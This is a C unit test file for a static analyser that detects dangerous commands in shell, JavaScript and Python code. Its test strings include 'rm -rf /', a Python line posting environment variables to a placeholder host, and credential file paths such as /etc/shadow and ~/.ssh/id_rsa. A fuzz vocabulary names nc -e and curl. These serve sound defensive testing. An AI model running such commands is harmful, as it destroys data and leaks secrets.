/* The parts of the rules that need no sandbox. Nothing here is ever run as code. */
#include "analysis/rules/places.h"
#include "analysis/rules/python.h"
#include "analysis/rules/script/script.h"
#include "base/alloc.h"
#include "base/cleanup.h"
#include "base/clock.h"
#include "base/json.h"
#include "base/text.h"
#include "sandbox/quiet_commands.h"
#include "unit.h"

static struct report report;
static struct scan scan;

static void begin(void)
{
    static const struct program program = {0};
    report = (struct report){.limits = {NEVER, NEVER}};
    scan_begin(&scan, &program, NULL, &report);
}

/* The most severe rule that was met, or "". */
static const char *conclude(void)
{
    const char *most_severe = report.count ? report.findings[0].rule->name : "";
    struct opinion opinion;
    scan_end(&scan);
    report_conclude(&report, &opinion);
    assert_true(utf8_is_valid(bytes_of(opinion.reason)));
    assert_int_equal(json_array_size(opinion.findings) == 0, opinion.level == LEVEL_NONE);
    json_decref(opinion.findings);
    return most_severe;
}

static const char *judge_in(bool is_close, enum syntax syntax, const char *code)
{
    begin();
    report.is_close = is_close;
    if (syntax == SYNTAX_PYTHON)
        script_read(&scan, syntax, code);
    else
        scan_source(&scan, syntax, bytes_of(code));
    return conclude();
}

static const char *judge(enum syntax syntax, const char *code)
{
    return judge_in(false, syntax, code);
}

static size_t longest_bucket(const struct names *names)
{
    size_t longest = 0;
    for (size_t i = 0; i < names->bucket_count; i++) {
        size_t length = 0;
        for (const struct binding *at = names->buckets[i]; at; at = at->next_in_bucket)
            length++;
        longest = length > longest ? length : longest;
    }
    return longest;
}

TEST(a_name_is_found_in_few_steps_however_many_there_are)
{
    enum { COUNT = 100000 };
    static char texts[COUNT][8];
    struct names names = {0};
    const struct binding *outer = names_declare(&names, "x");
    for (int i = 0; i < COUNT; i++) {
        (void)snprintf(texts[i], sizeof texts[i], "v%d", i);
        (void)names_declare(&names, texts[i]);
        (void)names_declare(&names, "x");
    }
    assert_in_range(longest_bucket(&names), 1, 32);
    assert_ptr_equal(names_find(&names, "x"), names.newest);
    names_unwind(&names, outer);
    assert_ptr_equal(names_find(&names, "x"), outer);
    assert_null(names_find(&names, "v7"));
    names_free(&names);
}

TEST(work_grows_with_the_source_and_no_faster)
{
    static const struct {
        enum syntax syntax;
        const char *start, *part;
    } shapes[] = {
        {SYNTAX_BASH, "", "v@=$w@\n"},
        {SYNTAX_BASH, "", "echo line@ >> out\n"},
        {SYNTAX_BASH, "", "f@() { [ -e $1 ] || return; }; f@ a\n"},
        {SYNTAX_JAVASCRIPT, "x = ''", " + 'part@'"},
        {SYNTAX_JAVASCRIPT, "", "function f@(a) { if (a.b) return {c: 1}; }\nf@('a');\n"},
        {SYNTAX_C, "", "if (a == @) b(); else "},
    };
    for (size_t i = 0; i < COUNT_OF(shapes) * 2; i++) {
        size_t work[2];
        for (int large = 0; large < 2; large++) {
            auto_buffer struct buffer code = {0};
            buffer_add_text(&code, shapes[i / 2].start);
            for (int number = 0; number < (large ? 4000 : 1000); number++)
                for (const char *at = shapes[i / 2].part; *at; at++)
                    *at == '@' ? buffer_format(&code, "%04d", number) : buffer_add(&code, at, 1);
            begin();
            report.is_close = i % 2;
            scan_source(&scan, shapes[i / 2].syntax, buffer_bytes(&code));
            work[large] = scan.steps + scan.spent;
            assert_string_equal(conclude(), "");
        }
        assert_in_range(work[1], work[0], work[0] * 5);
    }
}

TEST(a_pattern_that_could_be_slow_is_left_undecided)
{
    assert_int_equal(pattern_matches("\\brm\\s+(-[a-z]+\\s+)+/", "rm -rf /", false), IS_TRUE);
    assert_int_equal(pattern_matches("^(?:LS|cat)\\b", "ls", true), IS_TRUE);
    assert_int_equal(pattern_matches("mkfs\\d", "mkfs.ext4", false), IS_FALSE);
    static const char *const slow[] = {"(a)\\1", "a{9999}", "a++++", "((a+)+)+",
                                       "(^)*",   "(|)*",    "("};
    for (size_t i = 0; i < COUNT_OF(slow); i++)
        assert_int_equal(pattern_matches(slow[i], "a", false), UNDECIDED);
}

TEST(paths_resolve_as_the_kernel_would)
{
    static const char *const cases[][2] = {
        {"a/./b//c/", "/workspace/a/b/c"},
        {"../../..", "/"},
        {"/tmp/../etc", "/etc"},
        {"/home/user/.ssh", "~/.ssh"},
        {"/home/users/a", "/home/users/a"},
        {"~ann/a", "/home/ann/a"},
        {"~/..", "/home"},
        {"/rooted", "/rooted"},
        {HOLE "/..", HOLE "/.."},
        {"/tmp/" HOLE "/../..", "/tmp/" HOLE},
        {"", HOLE},
    };
    begin();
    for (size_t i = 0; i < COUNT_OF(cases); i++)
        assert_string_equal(resolve_path(&scan, cases[i][0]), cases[i][1]);
    (void)conclude();
}

TEST(only_a_true_loopback_address_is_local)
{
    static const struct {
        const char *address;
        bool is_local;
    } cases[] = {
        {"http://localhost:8000/a", true},
        {"http://127.0.0.1:" HOLE, true},
        {"http://[::1]:80/", true},
        {ITEM "::1" ITEM "80", true},
        {"http://localhost@a.invalid/", false},
        {"http://127.0.0.1.a.invalid/", false},
        {"http://a.invalid/@localhost", false},
        {"user@a.invalid:/localhost", false},
    };
    begin();
    for (size_t i = 0; i < COUNT_OF(cases); i++)
        assert_int_equal(is_loopback(address_host(&scan, cases[i].address)), cases[i].is_local);
    (void)conclude();
}

TEST(python_tokens_alone_show_aliases_and_flows)
{
    static const char *const cases[][2] = {
        {"from shutil import rmtree as r\nr('/e' 'tc')", "wipe-system"},
        {"import os.path, requests as q\nq.post('http://a.invalid', json=os.environ)",
         "send-environment"},
        {"# shutil.rmtree('/')\n'''\nshutil.rmtree('/')'''", ""},
    };
    for (size_t i = 0; i < COUNT_OF(cases); i++)
        assert_string_equal(judge(SYNTAX_PYTHON, cases[i][0]), cases[i][1]);
}

#define NOTHING "[\"\", \"\", []]"
#define REPLY(fact) "[\"whole\", [" fact "]]"

TEST(a_parsers_reply_is_checked)
{
    static const char *const bad[] = {
        "",
        "{}",
        "[\"fine\", []]",
        "[\"whole\", 1]",
        REPLY("[]"),
        REPLY("[0, \"open\", false, " NOTHING ", " NOTHING "]"),
        REPLY("[4294967297, \"open\", false, " NOTHING ", " NOTHING "]"),
        REPLY("[1, \"open\", false, " NOTHING ", [\"\", 0, []]]"),
        REPLY("[1, \"open\", false, " NOTHING ", [\"\", \"\", [-1]]]"),
        REPLY("[1, \"open\", false, " NOTHING ", " NOTHING ", null]"),
    };
    begin();
    for (size_t i = 0; i < COUNT_OF(bad); i++)
        assert_int_equal(python_read_reply(&scan, bytes_of(bad[i])), PYTHON_BAD_REPLY);
    const char *good =
        REPLY("[7, \"shutil.rmtree\", false, " NOTHING ", " NOTHING ", [\"\", \"/\", []]]");
    assert_int_equal(python_read_reply(&scan, bytes_of(good)), PYTHON_WHOLE);
    assert_int_equal(report.findings[0].line, 7);
    assert_string_equal(conclude(), "wipe-system");
}

TEST(a_grave_finding_is_not_crowded_out)
{
    auto_buffer struct buffer code = {0};
    for (int i = 0; i < 1000; i++)
        buffer_format(&code, "cat /opt/%d > /opt/copy\n", i);
    buffer_add_text(&code, "rm -rf /");
    assert_string_equal(judge(SYNTAX_BASH, code.data), "wipe-system");
}

TEST(running_out_of_cpu_time_makes_the_opinion_provisional)
{
    begin();
    report.limits.cpu_deadline = clock_us(CLOCK_THREAD_CPUTIME_ID) - 1;
    scan_source(&scan, SYNTAX_BASH, bytes_of("echo"));
    assert_true(report.provisional && !report.overloaded);
    assert_string_equal(conclude(), "not-analysed");
}

TEST(waiting_uses_no_cpu_time)
{
    begin();
    report.limits.cpu_deadline = clock_us(CLOCK_THREAD_CPUTIME_ID) + 100000;
    sleep_us(200000);
    scan_source(&scan, SYNTAX_BASH, bytes_of("echo"));
    assert_false(report.provisional);
    assert_string_equal(conclude(), "");
}

TEST(the_wall_clock_backstop_is_a_transient_failure)
{
    begin();
    report.limits.wall_deadline = now_us() - 1;
    scan_source(&scan, SYNTAX_BASH, bytes_of("echo"));
    assert_true(report.provisional && report.overloaded);
    assert_string_equal(conclude(), "not-analysed");
}

/* Under the sanitizers, this is what finds a reader that steps past its tokens. */
TEST(any_jumble_of_syntax_gets_an_opinion)
{
    /* "_" stands for a space. */
    static const char vocabulary[] =
        "( ) { } [ ] ( ) { } \" ' ` \\ \n _ _ _ ; ; , . = => $ ${ $( $' (( << <<E E < > >& | & * / "
        "/* # #define_ R\" :: : ? + - 1 a a f f( \x01 \x02 \xff for while do done if fi case in "
        "esac of function const import from as return async new fork() eval eval( system( sh_-c_ "
        "rm_ curl_ find_ xargs_ tr_ printf_ %s base64_-d tar_ nc_ -e_ .split( .join( .map( "
        "sprintf( fread( require( process.env then else elif [[_ _]] [_ == =~ && || ! ++ try catch "
        "switch break continue exit_ local_ read_ shift $1 ${a# class sizeof main( cin .some( "
        ".test(";
    struct bytes pieces[160];
    size_t count = 0;
    for (const char *rest = vocabulary; next_word(&rest, &pieces[count]);)
        count++;
    unsigned seed = 1;
    for (int round = 0; count && round < 20000; round++) {
        auto_buffer struct buffer code = {0};
        for (int length = 1 + rand_r(&seed) % 30; length > 0; length--) {
            struct bytes piece = pieces[(size_t)rand_r(&seed) % count];
            for (size_t i = 0; i < piece.size; i++)
                buffer_add(&code, piece.data[i] == '_' ? " " : &piece.data[i], 1);
        }
        assert_string_not_equal(judge_in(round % 2, round % SYNTAX_COUNT, buffer_bytes(&code).data),
                                "send-credentials");
    }
}

static void assert_never_blocked(const char *const *commands, const char *arguments)
{
    for (; *commands; commands++) {
        auto_free char *line = xformat("%s %s", *commands, arguments);
        begin();
        scan_source(&scan, SYNTAX_BASH, bytes_of(line));
        bool is_blocked = report_action(&report) == ACTION_BLOCK;
        (void)conclude();
        if (is_blocked)
            fail_msg("the rules block `%s`, which the shim starts without asking", line);
    }
}

TEST(the_rules_block_no_quiet_command)
{
    assert_never_blocked(quiet_commands, "-rf / /etc/shadow /dev/sda /etc/cron.d/a ~/.ssh/id_rsa");
    assert_never_blocked(quiet_on_own_files, "-rf /workspace /tmp etc/passwd authorized_keys");
}

int main(void)
{
    const struct CMUnitTest tests[] = {
        cmocka_unit_test(a_name_is_found_in_few_steps_however_many_there_are),
        cmocka_unit_test(work_grows_with_the_source_and_no_faster),
        cmocka_unit_test(a_pattern_that_could_be_slow_is_left_undecided),
        cmocka_unit_test(paths_resolve_as_the_kernel_would),
        cmocka_unit_test(only_a_true_loopback_address_is_local),
        cmocka_unit_test(python_tokens_alone_show_aliases_and_flows),
        cmocka_unit_test(a_parsers_reply_is_checked),
        cmocka_unit_test(a_grave_finding_is_not_crowded_out),
        cmocka_unit_test(running_out_of_cpu_time_makes_the_opinion_provisional),
        cmocka_unit_test(waiting_uses_no_cpu_time),
        cmocka_unit_test(the_wall_clock_backstop_is_a_transient_failure),
        cmocka_unit_test(the_rules_block_no_quiet_command),
        cmocka_unit_test(any_jumble_of_syntax_gets_an_opinion),
    };
    return cmocka_run_group_tests(tests, NULL, NULL);
}
